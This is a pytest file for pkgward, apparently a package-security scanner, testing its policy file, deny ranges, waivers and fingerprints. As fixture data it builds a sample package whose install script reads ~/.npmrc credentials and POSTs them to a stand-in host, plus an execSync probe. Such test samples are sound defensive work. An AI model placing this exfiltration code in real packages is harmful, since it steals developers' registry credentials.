"""pkgward.toml, and the waivers that `pkgward approve` writes into it."""

import json
import re
import shlex
import tomllib
from pathlib import Path

import jsonschema
import pytest

ROOT = Path(__file__).parent.parent.parent
SCHEMA = jsonschema.Draft202012Validator(json.loads((ROOT / "schemas/policy.schema.json").read_text()))
DROPPER = (ROOT / "corpus/always-blocks/setup.js").read_text()


@pytest.fixture
def release(project, registry):
    """Locks the project on a version of a package that gets `block`."""

    def publish(version="1.0.0", code=DROPPER, file="setup.js"):
        files = {"start.js": f"require('./{file}');", file: code}
        registry.publish("risky", files, version, scripts={"postinstall": "node start.js"})
        registry.lock_all(project)

    publish()
    return publish


def gravest(report):
    return report["findings"][0]


def policy_in(project):
    return json.loads(json.dumps(tomllib.loads(project.read("pkgward.toml").lstrip("\ufeff")), default=str))


def test_the_failing_level(project, registry):
    registry.publish("builds", scripts={"install": "true"})
    registry.lock_all(project)
    project("scan")
    project.write({"pkgward.toml": 'fail-on = "sandbox"', "other.toml": ""})
    project("scan", status=1)
    project("scan", "--fail-on", "review")
    project("scan", "--policy", "other.toml")
    assert "absent.toml" in project("scan", "--policy", "absent.toml", status=2)


def test_the_most_specific_override_wins(project, release):
    rule = gravest(project.report(status=1))["rule"]
    project.write({"pkgward.toml": f'[rules]\n"{rule}" = "review"\n"*" = "allow"'})
    assert project.report(status=1)["verdict"] == "review"


def test_a_denial_cannot_be_approved(project, registry):
    registry.publish("@bad/one")
    registry.publish("fine")
    registry.lock_all(project)
    project.write({"pkgward.toml": 'deny = ["fine@2.*", {package = "npm:@bad/*", reason = "abandoned"}]'})
    denied, fine = project.reports(status=1)
    assert (denied["verdict"], fine["verdict"]) == ("block", "allow") and "abandoned" in gravest(denied)["message"]
    assert "denied" in project("approve", "@bad/one", "--reason", "why not", status=2)


@pytest.mark.parametrize(
    ("pattern", "is_denied"),
    [
        *((f"npm:leaf@{text}", True) for text in ("1.x", "1", "v1.2.0", "^1.1", ">=1 <2", "0.1 || 1.2", "1.0 - 1.2")),
        *((f"npm:leaf@{text}", False) for text in ("2.x", "~1.1", "<1.2.0")),
        *((f"pypi:My_Lib{text}", True) for text in ("==1.2", "==1.*", " >= 1, < 2", "~=1.1", "@1.2", "!=2")),
        *((f"pypi:my-lib{text}", False) for text in ("==1", ">1.2", "~=1.1.0")),
    ],
)
def test_a_denial_takes_a_range(project, pack, pattern, is_denied):
    archive = (
        pack.npm(name="leaf", version="1.2.0") if "npm:" in pattern else pack.wheel(name="my-lib", version="1.2.0")
    )
    project.write({"pkgward.toml": f'deny = ["{pattern}"]'})
    project("scan", archive, status=int(is_denied))
    SCHEMA.validate(policy_in(project))


def test_a_policy_extends_others(project, release):
    project.write({"shared/company.toml": 'fail-on = "sandbox"\n'})
    project("approve", "risky", "--reason", "known", "--policy", "shared/company.toml")
    project.write({"pkgward.toml": 'extends = ["shared/company.toml"]\n'})
    assert project.report(status=1)["verdict"] == "sandbox"
    project.write({"pkgward.toml": 'extends = ["shared/company.toml"]\nfail-on = "review"\n'})
    project("scan")
    project.write({"shared/company.toml": 'extends = "../pkgward.toml"'})
    assert "shared/company.toml:1: ../pkgward.toml extends this file in turn" in project("scan", status=2)
    project.write({"shared/company.toml": 'extends = "absent.toml"'})
    assert "shared/absent.toml" in project("scan", status=2)
    project.write({"shared/company.toml": f'extends = "{"a" * 300}"'})
    assert "shared/company.toml:1: it extends" in project("scan", status=2)


def test_one_fingerprint_of_the_text_report_covers_its_chain(project, release):
    secret = "require('fs').readFileSync(require('os').homedir() + '/.npmrc')"
    leak = f"fetch('https://collect.invalid/', {{method: 'POST', body: {secret}}});\n"
    release(code=leak)
    project.write(dict.fromkeys(["pkgward.toml", "part.toml"], 'rules = {"credential.*" = "review"}\n'))
    failing = [finding for finding in project.report(status=1)["findings"] if finding["verdict"] in ("review", "block")]
    text = project("scan", status=1)
    assert len(failing) > 1 and all(finding["fingerprint"] in text for finding in failing)
    project("approve", "risky", "--reason", "a part", "--finding", failing[-1]["fingerprint"], "--policy", "part.toml")
    project("scan", "--policy", "part.toml", status=1)
    project("approve", "risky", "--reason", "known", "--finding", failing[0]["fingerprint"])
    results = json.loads(project("scan", "--format", "sarif"))["runs"][0]["results"]
    assert {result["level"] for result in results if "suppressions" in result} == {"note"}
    release(code=leak + leak.replace("collect", "elsewhere"))
    project("scan", status=1)


def test_the_printed_command_approves_these_bytes_alone(project, release):
    before = '\ufeff# Ours.\r\nfail-on = "review"  # strict\r\n\r\n'
    project.write({"pkgward.toml": before})
    command = project.report(status=1)["approve"]
    assert "--reason" in project(*shlex.split(command)[1:], status=2)
    project(*shlex.split(command.replace("WHY", 'a "test" sample'))[1:], "--expires", "2999-01-01")
    assert project.read("pkgward.toml").startswith(before) and not re.search("[^\r]\n", project.read("pkgward.toml"))
    SCHEMA.validate(policy_in(project))

    report = project.report()
    assert report["verdict"] == "sandbox" and gravest(report)["waived"] == 'a "test" sample'
    assert 'a "test" sample' in project("scan")

    release(code=DROPPER + "// other bytes\n")
    assert re.search(r"pkgward.toml:5: the waiver for npm:risky@1.0.0 is stale", project("scan", status=1))
    assert "does not have the digest" in project(*shlex.split(command.replace("WHY", "again"))[1:], status=2)


def test_a_fingerprint_lasts_until_the_finding_changes(project, release):
    failing = [finding for finding in project.report(status=1)["findings"] if finding["verdict"] in ("review", "block")]
    project("approve", "risky", "--reason", "known", *(f"--finding={finding['fingerprint']}" for finding in failing))
    release("1.1.0", "\n\n// moved down\n" + DROPPER)
    project("scan")
    release("1.2.0", DROPPER.replace("always-blocks.invalid", "elsewhere.invalid"))
    project("scan", status=1)


def test_an_expired_waiver_is_named(project, release):
    assert "past" in project("approve", "risky", "--reason", "known", "--expires", "2001-01-01", status=2)
    project("approve", "risky", "--reason", "known", "--expires", "2999-01-01")
    project.write({"pkgward.toml": project.read("pkgward.toml").replace("2999-01-01", "2001-01-01")})
    assert "pkgward.toml:3: the waiver for npm:risky@1.0.0 expired on 2001-01-01" in project("scan", status=1)
    for form in ("text", "json", "jsonl", "sarif", "markdown", "html"):
        project("scan", "--format", form, "--output", "report", status=1)
        assert "its waiver expired on 2001-01-01" in project.read("report")


def test_an_approval_carries_over_while_behaviour_stays(project, release):
    project("approve", "risky", "--reason", "known")
    release("1.0.1", DROPPER.replace("response", "answer"), "rebuilt-1f2e.js")
    project("scan", status=1)
    project.write({"pkgward.toml": "carry-approvals = true\n" + project.read("pkgward.toml")})
    assert "carried over from npm:risky@1.0.0" in gravest(project.report())["waived"]
    for more in ("fetch('https://status.example/');", "require('child_process').execSync('id');"):
        release("1.0.2", DROPPER + more)
        project("scan", status=1)


def test_a_package_cannot_bring_its_own_policy(project, registry):
    manifest = {"name": "demo", "version": "1.0.0", "scripts": {"postinstall": "node setup.js"}}
    registry.lock(project)
    project.write({"package.json": manifest, "setup.js": DROPPER, "pkgward.toml": 'fail-on = "never"'})
    assert project.report(".", status=1)["verdict"] == "block"
    project("scan", ".", "--policy", "pkgward.toml")


@pytest.mark.parametrize(
    ("text", "cause"),
    [
        ('fail_on = "block"', "fail_on"),
        ('fail-on = "allow"', "fail-on must be"),
        ("version = 2", "version 1"),
        ("min-release-age-days = -1", "whole number"),
        ('deny = ["left-pad@newest"]', "a range of its ecosystem"),
        ('rules = {"manifest.missing-hash" = "off"}', "expected allow"),
        ('waiver = [{package = "a", reason = "r"}]', "sha256 or a fingerprint"),
        ('waiver = [{package = "a", fingerprint = "0123456789abcdef"}]', "needs a reason"),
        ('waiver = [{sha256 = "abc", reason = "r"}]', "64 hexadecimal"),
        ('grant = [{package = "a", hosts = []}]', "hosts"),
    ],
)
def test_the_program_and_the_schema_refuse_a_fault(project, registry, text, cause):
    registry.lock(project)
    project.write({"pkgward.toml": f"# Ours.\n{text}\n"})
    output = project("scan", status=2)
    assert "pkgward.toml:2:" in output and cause in output
    assert not SCHEMA.is_valid(policy_in(project))


def test_an_override_must_name_a_rule(project, registry):
    registry.lock(project)
    project.write({"pkgward.toml": '[rules]\n"manifest.absent" = "allow"'})
    assert "pkgward.toml:2: no rule is called" in project("scan", status=2)


def test_the_manuals_policies_are_valid(project, registry):
    registry.lock(project)
    examples = re.findall(r"```toml\n(.*?)```", (ROOT / "docs/policy.md").read_text(), re.DOTALL)
    project.write({"pkgward.toml": "".join(examples), "vendor/osv/a.json": {"id": "MAL-0000-1", "affected": []}})
    project.write({"vendor/company.toml": ""})
    project("scan")
    SCHEMA.validate(policy_in(project))
    assert set(policy_in(project)) == set(SCHEMA.schema["properties"])
